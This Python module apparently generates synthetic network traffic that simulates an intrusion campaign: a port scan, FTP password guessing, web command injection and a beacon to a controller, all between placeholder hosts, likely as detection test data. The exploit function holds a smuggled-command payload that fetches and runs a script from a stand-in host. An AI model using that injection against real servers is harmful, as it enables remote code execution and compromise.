"""The stages of an intrusion, between any hosts and at any time, for threading into a campaign."""

from urllib.parse import quote

from oddwire.synthetic.pacing import paced
from oddwire.synthetic.stories.control import hello
from oddwire.synthetic.stories.guessing import ftp_login
from oddwire.synthetic.stories.scans import CLOSED, OPEN
from oddwire.synthetic.stories.urls import get
from oddwire.synthetic.traffic import Traffic

INTRUDER, VICTIM, CONTROLLER = "10.8.9.66", "10.8.9.21", "198.19.99.7"


def scan(traffic: Traffic, start: float, source: str, target: str) -> None:
    for port in range(1, 201):
        traffic.knock(start + port / 100, source, target, port, OPEN if port in (21, 80) else CLOSED)


def guess(traffic: Traffic, start: float, source: str, target: str, *, gets_in: bool = True) -> None:
    for turn in range(60):
        ftp_login(traffic, start + 2 * turn, source, target, "admin", accepted=gets_in and turn == 59)


def exploit(traffic: Traffic, start: float, source: str, target: str, dropped: str) -> None:
    for turn, page in enumerate(("item", "search", "ping", "view")):
        command = f"7;wget http://files.example/{dropped} -O /tmp/x;sh /tmp/x"
        get(traffic, start + turn, source, f"/{page}?id={quote(command)}", site=("shop.example", target))


def beacon(traffic: Traffic, start: float, source: str, target: str) -> None:
    for time in paced(traffic, start, 60, 60, 0.1):
        traffic.connect(time, source, target, 8443, hello(target) + bytes(200), bytes(900))


def whole(traffic: Traffic) -> None:
    scan(traffic, 900, INTRUDER, VICTIM)
    guess(traffic, 1800, INTRUDER, VICTIM)
    beacon(traffic, 2700, VICTIM, CONTROLLER)
